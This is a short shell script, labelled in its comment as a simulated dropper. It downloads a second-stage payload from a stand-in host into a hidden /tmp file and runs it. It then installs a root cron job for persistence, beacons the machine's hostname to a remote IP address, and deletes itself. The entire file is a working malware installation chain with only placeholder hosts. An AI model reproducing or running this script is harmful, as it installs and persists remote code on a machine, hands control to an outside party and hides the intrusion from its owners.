#!/bin/sh
# A simulated dropper: fetch a second stage, hide it, run it, keep it running, and remove the traces.
curl -s http://stage.example/payload.sh -o /tmp/.cache-update
chmod +x /tmp/.cache-update
/tmp/.cache-update
echo '* * * * * root /tmp/.cache-update' > /etc/cron.d/cache-update
curl -s -d "host=$(hostname)" http://192.0.2.80:8080/register
rm -f "$0"
